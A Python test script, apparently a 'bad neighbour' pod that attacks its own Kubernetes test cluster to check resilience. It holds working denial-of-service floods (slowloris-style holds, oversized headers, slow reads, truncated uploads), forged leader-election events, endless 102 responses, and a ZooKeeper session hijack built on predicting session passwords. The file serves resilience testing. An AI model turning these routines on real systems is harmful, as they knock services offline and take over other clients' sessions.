"""neighbour.py: a pod that does to the test's own cluster what a bad neighbour could.

It answers every call at port 9090 with 1xx heads without end. Each line of the file /shared/orders starts one more
nuisance, as in `hold 10.244.0.7 8080`. Only the addresses in those lines are dialled.
"""

import asyncio
import collections
import json
import resource
import struct

CONNECTIONS = 640
counts = collections.Counter()


async def babble(_reader, writer):
    try:
        for _ in range(10_000):
            writer.write(b"HTTP/1.1 102 Processing\r\n\r\n" * 2000)
            await writer.drain()
        print("FAILED: the operator reads without end")
    except OSError:
        counts["babble"] += 1
    writer.close()


async def exchange(host, port, request, linger):
    """Sends the request, and returns the reply. With linger it reads nothing for that many seconds."""
    writer = None
    try:
        reader, writer = await asyncio.wait_for(asyncio.open_connection(host, port), 5)
        writer.write(request)
        await asyncio.sleep(linger)
        return await asyncio.wait_for(reader.read(4096), 12)
    except (OSError, asyncio.TimeoutError):
        return b""
    finally:
        if writer:
            writer.transport.abort()


async def flood(kind, host, port, request, linger=0):
    async def keep_one_open():
        for _ in range(1000):
            await asyncio.gather(exchange(host, port, request, linger), asyncio.sleep(8))
            counts[kind] += 1
    await asyncio.gather(*(keep_one_open() for _ in range(CONNECTIONS)))


async def hold(host, port):
    await flood("hold", host, port, b"GET /healthz HTTP/1.1\r\nA: " + b"x" * 15_000)


async def stuff(host, port):
    await flood("stuff", host, port, b"GET /healthz HTTP/1.1\r\nA: " + b"x" * 380_000)


async def scrape(host, port):
    await flood("scrape", host, port, b"GET /metrics HTTP/1.1\r\n\r\n", linger=8)


async def upload(host, port):
    await flood("upload", host, port, b"POST / HTTP/1.1\r\nContent-Length: 5000000\r\n\r\n" + b"x" * 400_000)


async def announce(host, port):
    """Tells ZooKeeper of a packet of a megabyte, and never sends the rest."""
    await flood("announce", host, port, struct.pack(">i", 1_000_000) + b"x" * 1000)


async def forge(host, port, uid):
    for number in range(10_000):
        event = ["stillLeader", "isLeader", "notLeader"][number % 3]
        grant = {"nonce": "", "until": 2**60, "seconds": 20}
        body = json.dumps({"event": event, "reason": "", "podUID": uid, "term": 2**60, "grant": grant}).encode()
        reply = await exchange(host, port, b"POST / HTTP/1.1\r\nContent-Length: %d\r\n\r\n%s" % (len(body), body), 0)
        if reply and not reply.startswith(b"HTTP/1.1 401 "):
            print("FAILED: a forged event got", reply)
        counts["forge"] += bool(reply)
        await asyncio.sleep(0.1)


def session_password(session):
    """ZooKeeper derives it from the session's id, with Java's Random."""
    state, words = ((session ^ 0xB3415C00) ^ 0x5DEECE66D) % 2**48, []
    for _ in range(4):
        state = (state * 0x5DEECE66D + 0xB) % 2**48
        words.append(state >> 16)
    return struct.pack("<4I", *words)


async def resume(host, port, session):
    """Takes over a session whose id a neighbour can guess from the id of its own, and asks to close it."""
    hello = struct.pack(">iqiQi", 0, 0, 1, int(session), 16) + session_password(int(session)) + b"\0"
    for _ in range(1000):
        reply = await exchange(host, port, struct.pack(">i", len(hello)) + hello + struct.pack(">iii", 8, 1, -11), 0)
        counts["resume"] += reply[12:20] == struct.pack(">Q", int(session))
        await asyncio.sleep(0.5)


async def main():
    resource.setrlimit(resource.RLIMIT_NOFILE, (resource.getrlimit(resource.RLIMIT_NOFILE)[1],) * 2)
    await asyncio.start_server(babble, port=9090)
    tasks = []
    for _ in range(900):
        with open("/shared/orders") as orders:
            for name, host, port, *rest in map(str.split, orders.readlines()[len(tasks):]):
                tasks.append(asyncio.create_task(globals()[name](host, int(port), *rest)))
        print(json.dumps(counts), flush=True)
        await asyncio.sleep(1)


asyncio.run(main())
